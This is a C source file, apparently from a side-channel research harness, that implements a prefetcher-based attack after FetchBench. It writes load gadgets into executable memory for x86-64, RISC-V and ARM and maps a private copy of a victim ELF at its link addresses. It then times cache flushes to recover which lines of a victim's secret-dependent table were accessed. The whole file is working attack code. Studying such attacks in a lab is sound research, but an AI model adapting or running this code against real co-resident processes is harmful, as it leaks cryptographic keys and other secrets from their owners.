/* Reads the patterns that a victim has taught a spatial prefetcher, after FetchBench (Schlueter and
 * others, 2023). A load whose address has the same low bits as one of the victim's replays that
 * load's pattern in the attacker's own memory. The attacker finds those addresses with a private
 * copy of the victim's program, and never touches the victim's lines while it runs.
 *
 * A record holds a 16-bit time for each line of the table. It times flushes, because a load would
 * teach the prefetcher something new. */
#include <elf.h>

#include "leaklab_attack.h"
#include "leaklab_victim_layout.h"

enum { PAGE = 4096, REGION = 1024, LINES = REGION / LEAKLAB_LINE, MOST_REGIONS = 8 };
enum { SLOT = 8, OTHER_REGIONS = 64, LEAST_PATTERN = 4 };

/* Loads the byte that its argument points to, and returns. */
#if defined(__riscv)
static const uint8_t gadget[] = {0x03, 0x45, 0x05, 0x00, 0x82, 0x80};
enum { ALIGNMENT = 2 };
#elif defined(__x86_64__)
static const uint8_t gadget[] = {0x0f, 0xb6, 0x07, 0xc3};
enum { ALIGNMENT = 1 };
#else
static const uint8_t gadget[] = {0x00, 0x00, 0x40, 0x39, 0xc0, 0x03, 0x5f, 0xd6};
enum { ALIGNMENT = 4 };
#endif

static uint8_t *gadgets, *screens, *others;

static uint8_t *allocate(size_t size, int access) {
  uint8_t *bytes = mmap(NULL, size, access, MAP_PRIVATE | MAP_ANONYMOUS, -1, 0);
  if (bytes == MAP_FAILED) leaklab_fail("no memory for the attack");
  return memset(bytes, 1, size);
}

/* Gadgets at neighbouring offsets would overlap, so each remainder has pages of its own. */
static uint8_t *gadget_at(size_t offset) { return gadgets + offset % SLOT * 2 * PAGE + offset; }

static void make_gadgets(void) {
  const size_t size = (size_t)SLOT * 2 * PAGE;
  gadgets = allocate(size, PROT_READ | PROT_WRITE | PROT_EXEC);
  for (size_t offset = 0; offset < PAGE; offset += ALIGNMENT)
    memcpy(gadget_at(offset), gadget, sizeof gadget);
#if defined(__riscv)
  syscall(SYS_riscv_flush_icache, gadgets, gadgets + size, 0);
#else
  __builtin___clear_cache((char *)gadgets, (char *)gadgets + size);
#endif
}

/* Opens so many generations that all earlier ones end, and become patterns. */
static void end_generations(void) {
  for (size_t i = 0; i < OTHER_REGIONS; i++) leaklab_load(others + i * (REGION + LEAKLAB_LINE));
  leaklab_fence();
}

/* The line that sets off a replay is cached in any case, so it takes two replays to see all. */
static void replay(size_t offset, uint16_t *times) {
  static size_t next;
  for (size_t first = 0; first < 2; first++) {
    const uint8_t *screen = screens + next++ % OTHER_REGIONS * REGION;
    ((void (*)(const void *))gadget_at(offset))(screen + first * LEAKLAB_LINE);
    leaklab_fence();
    for (size_t line = 0; line < LINES; line++) {
      const uint64_t time = leaklab_timed_flush(screen + line * LEAKLAB_LINE);
      if ((line == 0) == (first == 1)) times[line] = leaklab_saturate(time);
    }
  }
}

/* At the addresses that it was linked for, which this program keeps clear of. */
static const struct leaklab_victim *load_copy(uint64_t description) {
  const int file = leaklab_open("victim", O_RDONLY);
  const Elf64_Ehdr *elf = leaklab_map("victim", O_RDONLY, PAGE);
  const Elf64_Phdr *segment = (const void *)((const char *)elf + elf->e_phoff);
  for (int left = elf->e_phnum; left != 0; left--, segment++) {
    if (segment->p_type != PT_LOAD) continue;
    const size_t before = segment->p_vaddr % PAGE;
    char *start = (char *)segment->p_vaddr;
    const int flags = MAP_PRIVATE | MAP_ANONYMOUS | MAP_FIXED_NOREPLACE;
    if (mmap(start - before, before + segment->p_memsz, PROT_READ | PROT_WRITE | PROT_EXEC, flags,
             -1, 0) == MAP_FAILED ||
        pread(file, start, segment->p_filesz, (off_t)segment->p_offset) < 0)
      leaklab_fail("cannot load a copy of the victim");
  }
  return (const struct leaklab_victim *)description;
}

/* With a generation open in every region but one, only that one teaches a new pattern. */
static size_t find_trigger(const struct leaklab_victim *copy, size_t region, size_t regions,
                           struct leaklab_calibration *trials) {
  static uint8_t data[2 * LEAKLAB_MOST_BYTES], taken[PAGE];
  const uint64_t hit = leaklab_median(trials->hits), miss = leaklab_median(trials->misses);
  for (size_t i = 0; i < sizeof data; i++) data[i] = (uint8_t)(i * 167 + 13);
  copy->set_secret(data + 1);
  end_generations();
  for (size_t other = 0; other < regions; other++)
    if (other != region) leaklab_load((const uint8_t *)copy->table + other * REGION);
  copy->operate(data, data + LEAKLAB_MOST_BYTES);
  end_generations();

  size_t best = 0, most = 0;
  for (size_t offset = 0; offset < PAGE; offset += ALIGNMENT) {
    uint16_t times[LINES];
    size_t cached = 0;
    replay(offset, times);
    for (size_t line = 0; line < LINES; line++)
      cached += (2 * (uint64_t)times[line] > hit + miss) == (hit > miss);
    if (cached < LEAST_PATTERN || taken[offset]) continue;
    taken[offset] = 1;
    if (cached > most) best = offset, most = cached;
  }
  return best;
}

int main(int argc, char **argv) {
  (void)argc;
  const size_t regions = leaklab_option(argv, "regions", 1);
  if (regions > MOST_REGIONS) leaklab_fail("the victim's table is too large to watch");
  make_gadgets();
  screens = allocate((size_t)OTHER_REGIONS * REGION, PROT_READ | PROT_WRITE);
  others = allocate((size_t)OTHER_REGIONS * 2 * REGION, PROT_READ | PROT_WRITE);
  for (size_t line = 0; line < (size_t)OTHER_REGIONS * LINES; line++)
    leaklab_flush(screens + line * LEAKLAB_LINE);
  const struct leaklab_victim *copy = load_copy(leaklab_option(argv, "description", 0));

  const struct leaklab_client client = leaklab_connect(argv);
  struct leaklab_calibration *trials = leaklab_calibrate(leaklab_timed_flush);
  find_trigger(copy, regions, regions, trials); /* To rule out the patterns of other loads. */
  size_t triggers[MOST_REGIONS];
  for (size_t i = 0; i < regions; i++) triggers[i] = find_trigger(copy, i, regions, trials);

  for (uint64_t sample = 0; sample < client.samples; sample++) {
    uint16_t record[MOST_REGIONS][LINES];
    leaklab_next_input(client);
    leaklab_call_victim(client);
    end_generations();
    for (size_t i = 0; i < regions; i++) replay(triggers[i], record[i]);
    leaklab_emit(record, regions * sizeof *record);
  }
  leaklab_calibrate(leaklab_timed_flush);
  return 0;
}
